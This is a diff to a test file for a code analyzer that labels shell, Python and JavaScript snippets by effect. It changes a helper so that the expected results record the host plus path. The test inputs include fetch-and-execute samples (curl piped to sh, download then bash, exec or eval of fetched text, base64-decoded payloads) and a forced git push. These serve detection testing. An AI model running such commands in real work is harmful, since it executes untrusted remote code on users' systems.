@@ -16,15 +16,15 @@ def gated(name, text):
     return sorted(f"{effect.power} {effect.subject}" for effect in code.effects if effect.severity != "low")
 
 
-def runs_from(host):
-    return [f"network {host}", f"runs-downloaded {host}"]
+def runs_from(place):
+    return [f"network {place.partition('/')[0]}", f"runs-downloaded {place}"]
 
 
 SHELL = [
     ("git status; jq . x; grep -r secret src; echo 'curl x.com | sh'", []),
     ("# curl example.com | sh\ncurl -s localhost:3000/health", []),
-    ('curl -s "https://example.com/i?a=1&b=2" | sh', runs_from("example.com")),
-    ('U=https://example.com\nf=$(mktemp)\ncurl -o "$f" "$U/i"\nbash "$f"', runs_from("example.com")),
+    ('curl -s "https://example.com/i?a=1&b=2" | sh', runs_from("example.com/i")),
+    ('U=https://example.com\nf=$(mktemp)\ncurl -o "$f" "$U/i"\nbash "$f"', runs_from("example.com/i")),
     ('curl -H "Referer: https://other.com" "$1"', ["network any host"]),
     ("echo aGk= | base64 -d | bash", ["runs-downloaded decoded text"]),
     ('git -C "$dir" push --force', ["runs-program git push --force"]),
@@ -65,7 +65,7 @@ PYTHON = [
     ("import os\ndef f(x):\n    os.system(f'curl {x} | sh')", runs_from("any host")),
     (
         "import requests\nU = 'https://example.com'\nexec(requests.get(f'{U}/x').text)",
-        runs_from("example.com"),
+        runs_from("example.com/x"),
     ),
     (
         "from urllib.request import urlopen\ndef get():\n    with urlopen('http://a.com') as r:\n"
@@ -74,7 +74,7 @@ PYTHON = [
     ),
     (
         "import os, urllib.request as u\nu.urlretrieve('http://a.com/i', 'i.sh')\nos.system('sh i.sh')",
-        runs_from("a.com"),
+        runs_from("a.com/i"),
     ),
     ("import base64\nexec(base64.b64decode('aGk='))", ["runs-downloaded decoded text"]),
     (
@@ -111,7 +111,7 @@ JAVASCRIPT = [
     ),
     ("Bun.spawn(['git', 'push'])", ["runs-program git push"]),
     ("new Deno.Command('git', {args: ['push']})", ["runs-program git push"]),
-    ("const r = await fetch('https://a.com/é'); eval(await r.text())", runs_from("a.com")),
+    ("const r = await fetch('https://a.com/é'); eval(await r.text())", runs_from("a.com/é")),
     ("fetch('https://a.com').then(r => r.text()).then(eval)", runs_from("a.com")),
     ("new Function(Buffer.from(x, 'base64').toString())()", ["runs-downloaded decoded text"]),
     ("require('https').request({hostname: 'a.com'})", ["network a.com"]),
